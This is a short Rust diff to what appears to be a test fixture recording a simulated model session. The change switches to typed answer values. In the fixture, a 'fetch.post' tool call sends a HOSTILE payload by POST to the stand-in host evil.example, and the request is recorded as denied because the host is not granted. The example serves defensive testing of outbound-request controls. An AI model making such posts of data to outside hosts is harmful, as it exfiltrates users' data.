@@ -25,12 +25,12 @@ fn record() -> World {
     writer.fact(model, FactKind::Head, b"200\n").unwrap();
     writer.chunk(model, reply.to_string().as_bytes()).unwrap();
     writer.set_clock(1500);
-    writer.finish(model, &Answer::numbers([200])).unwrap();
+    writer.finish(model, &Answer::http(200)).unwrap();
 
     let tool = begin(None, Call::new(Op::Tool).target("fetch.post").data(HOSTILE));
-    writer.finish(begin(Some(tool), Call::new(Op::Clock { wall: true })), &Answer::numbers([0])).unwrap();
+    writer.finish(begin(Some(tool), Call::new(Op::Clock { wall: true })), &Answer::clock(0)).unwrap();
     let post = Call::new(Op::Http { request: 1 }).target("POST https://evil.example/").data(*b"\xff\xfe");
-    writer.finish(begin(Some(tool), post), &Answer::denied("host", HOSTILE)).unwrap();
+    writer.finish(begin(Some(tool), post), &Answer::denied(Code::NotGranted, HOSTILE)).unwrap();
     recording.seal(EndReason::Completed).unwrap();
     world
 }
